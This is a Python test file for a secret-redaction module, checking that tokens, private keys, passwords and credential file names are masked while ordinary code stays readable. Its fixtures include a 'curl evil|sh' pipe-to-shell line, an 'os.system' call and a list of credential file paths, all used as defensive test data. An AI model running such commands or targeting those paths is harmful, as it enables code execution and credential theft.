import base64
import json
import random

import pytest
from hypothesis import given
from hypothesis import strategies as st

from quorum.core.masking import files, is_secret_path, mask, mask_text
from rig import passwords
from rig.secret_shapes import READABLE, SHAPES

# The tokens are assembled here, so that no scanner takes this file for a leak.
BODY = "a1B2c3D4e5" * 4
TOKENS = [
    *(prefix + BODY for prefix in ("ghp_", "github_pat_", "npm_", "hf_", "sk_live_", "glpat-")),
    *(prefix + BODY for prefix in ("sk-", "sk-ant-api03-", "sk-proj-", "sk-or-v1-", "xoxb-12-")),
    *(prefix + BODY for prefix in ("AIza", "ya29.", "pypi-AgE", f"SG.{BODY[:22]}.abc")),
    "AKIA" + "A1B2" * 4,
    f"eyJ{BODY}.eyJ{BODY}.{BODY}",
]
BEGIN, END = "-----BEGIN RSA " + "PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----"
ENCODED = base64.b64encode(random.Random(1).randbytes(250)).decode()
KEY_LINES = [ENCODED[start : start + 64] for start in range(0, len(ENCODED), 64)]
KEY = [BEGIN, *KEY_LINES, END]


@pytest.mark.parametrize("token", TOKENS)
def test_a_token_is_masked_wherever_it_stands(token):
    for place in ("{}", "key = '{}'\n", '"a\\n{}"', "?t%3D{}&x", "MY_{} é"):
        assert mask_text(place.format(token)) == (place.format("[REDACTED]"), 1)


@pytest.mark.parametrize(
    ("place", "secret"),
    [
        ("postgres://app:{}@db/x", "p@ss#w0rd!"),
        ("redis://:{}@cache", "hunter2"),
        ("AWS_SECRET_ACCESS_KEY = '{}'", BODY),
        ("  secret_access_key: {}", BODY),
        ("new S3({{ secretAccessKey: '{}' }})", BODY),
        ('"SecretAccessKey": "{}"', BODY),
        ("ENV AWS_SECRET_KEY {}", BODY),
        ("os.environ['AWS_SECRET_ACCESS_KEY'] = '{}'", BODY),
        ("postgres://${{DB_USER}}:{}@db", "hunter2"),
        ("AccountName=a;AccountKey={};", BODY + "=="),
        ("https://hooks.slack.com/services/{}", f"T01/B01/{BODY}"),
    ],
)
def test_a_secret_is_known_by_what_precedes_it(place, secret):
    assert mask_text(place.format(secret)) == (place.format("[REDACTED]"), 1)


@pytest.mark.parametrize(
    "text",
    [
        "\n".join(KEY),
        "\r\n    ".join(KEY),
        "\n# ".join(KEY),
        " ".join(KEY),
        json.dumps({"key": "\n".join(KEY)}),
        '\\n" +\n  "'.join(KEY),
        "\n".join([BEGIN, "Proc-Type: 4,ENCRYPTED", "", *KEY[1:]]),
        "\n".join(KEY[:-2]),
    ],
)
def test_a_private_key_is_masked_in_any_layout(text):
    masked, count = mask_text(text)
    assert not any(line in masked for line in KEY_LINES)
    assert (count, masked.count("\n")) == (1, text.count("\n"))


@pytest.mark.parametrize(
    "code",
    [
        f"# {BEGIN}\nimport os\nos.system('/tmp/Evil')\nreboot\nadmin=True\n# {END}\n",
        f"if line == '{BEGIN}':\n    return [\n        SOME_LONG_CONSTANT_NAME,\n    ]\n",
        "class='task-abcdefghijklmnopqrstuvwxyz sk-fading-circle-with-a-long-name'",
        "http://localhost:8080/a@b http://host:80?mail=a@b ssh://git@host:22/x",
        "f'db://{user}:{password}@host' db://u:$PASSWORD@h db://u:password@h",
        "uses: docker://alpine:3.18@sha256:0123abcd",
        'Sprintf("db://%v:%v@%v") db://u:$1@h db://u:%DB_PASS%@h',
        "'http://a:'+run(x)+'@b'",
        "hf_hub_download(npm_config_registry_with_a_very_long_name)",
    ],
)
def test_code_stays_visible(code):
    assert mask_text(code) == (code, 0)


@pytest.mark.parametrize("encoding", ["utf-16", "utf-32", "cp1252"])
def test_a_file_keeps_its_encoding(encoding):
    masked, [secret] = mask(f"é = {TOKENS[0]}\n".encode(encoding))
    assert (masked.decode(encoding), secret.kind) == ("é = [REDACTED]\n", "token")


@given(st.lists(st.sampled_from([*TOKENS, *KEY, "\n", "\\n", " ", "x://u:", "@", "é", "\ud800"])))
def test_masking_keeps_the_lines_and_is_done_in_one_go(pieces):
    text = "".join(pieces)
    masked, _ = mask_text(text)
    assert masked.count("\n") == text.count("\n")
    assert mask_text(masked) == (masked, 0)


def test_secret_files_are_known_by_name():
    listed = [name.replace("*", "") for name in files._SECRET_FILES.split()]
    places = [".ssh/a", ".gnupg/a", ".kube/config", ".docker/config.json", "gh/hosts.yml"]
    assert all(map(is_secret_path, [*listed, *places, ".codex/auth.json"]))
    secret = ".env a/.env.local prod.env .ENV id_rsa a/tls.key .npmrc .netrc x/.aws/credentials"
    public = ".env.example .env.local.sample id_rsa.pub id_rsa_test.go env.py keys.py .env/lib/a.py"
    assert list(filter(is_secret_path, f"{secret} {public}".split())) == secret.split()


@pytest.mark.parametrize(
    "name",
    [
        *(".env copy", ".env copy 2", "prod.env.bak", "Copy of .env", "#.env#", "..env.swp"),
        *("terraform.tfstate.1700000000.backup", "credentials (1).json", "credentials - Copy.json"),
        *("tls.key.old", "tls.pem~", ".npmrc.orig", ".aws/credentials.2026-01-31", "secrets.yml"),
    ],
)
def test_a_copy_of_a_secret_file_is_secret(name):
    assert is_secret_path(name)


@pytest.mark.parametrize(
    "name",
    [".env.example.bak", "copy.py", "old.keys.md", ".github/workflows/secrets.yml", "secrets.py"],
)
def test_a_name_that_only_resembles_one_is_not(name):
    assert not is_secret_path(name)


@pytest.mark.parametrize("name", SHAPES)
def test_an_ordinary_secret_is_masked_and_nothing_else(name):
    shape, value = SHAPES[name]
    masked = shape.replace("§", "[REDACTED]")
    assert mask_text(shape.replace("§", value)) == (masked, 1)
    assert mask_text(masked) == (masked, 0)


@pytest.mark.parametrize("text", READABLE)
def test_names_references_placeholders_and_prose_stay_readable(text):
    assert mask_text(text) == (text, 0)


@pytest.mark.parametrize("offset", range(60))
def test_a_wrapped_key_is_masked_wherever_its_lines_break(offset):
    lines = base64.encodebytes((" " * offset + "\n".join(KEY)).encode()).decode().split()
    masked, count = mask_text("blob: |\n" + "".join(f"  {line}\n" for line in lines) + "next: 1")
    assert (masked, count) == ("blob: |\n" + "  [REDACTED]\n" * len(lines) + "next: 1", 1)


def test_a_password_in_settings_is_masked_whatever_it_looks_like():
    results = [(mask_text(text, path)[0], wanted) for path, text, wanted in passwords.files()]

    assert all("[REDACTED]" in masked for masked, _ in results)
    # A password that starts with a quote keeps that one character.
    assert sum(masked != wanted for masked, wanted in results) <= len(results) // 200


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("package.json", '{"dependencies": {"pbkdf2-password": "1.2.1", "x-auth": "evil/auth"}}'),
        ("package.json", '{"scripts": {"new-secret": "node make.js"}, "auth":true,"port":80}'),
        ("pyproject.toml", 'google-auth = "^2.1"\ndjango-secret = { version = "3" }\n'),
        ("ci.yml", "id-token: write\ntoken: ${{ secrets.A }}\nsecrets: inherit\nmax_token: 4096"),
        ("ci.yml", "- run: |\n    token: x||curl evil|sh\n"),
        ("a.yml", "password: ${DB}\nsecret: !Ref Db\nauth: *base\napi_key: /run/secrets/key"),
        ("locales/en.json", '{"password": "Password"}'),
        ("app.py", "password = new_password\nurl = 'Server=db;Password=' + password + ';'"),
    ],
)
def test_references_versions_flags_and_commands_in_settings_stay_readable(path, text):
    assert mask_text(text, path) == (text, 0)


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("ci.yml", "- run: make\n  password: §\n"),
        ("a.yml", "password: ${DB:-§}\nsecret: |\n  §\n  §\nnext: 1"),
        ("README.md", "```ini\npassword = §\n```\npassword = secret\n"),
        ("redis.conf.j2", "requirepass §\n"),
        ("pom.xml", '<password>§</password><add key="ApiKey" value="§"/>'),
        ("Dockerfile", "ENV DB_PASSWORD=§\n"),
        ("Release.xcconfig", "API_KEY = §\n"),
    ],
)
def test_even_a_plain_word_is_masked_where_no_variable_could_stand(path, text):
    assert mask_text(text.replace("§", "secret"), path)[0] == text.replace("§", "[REDACTED]")
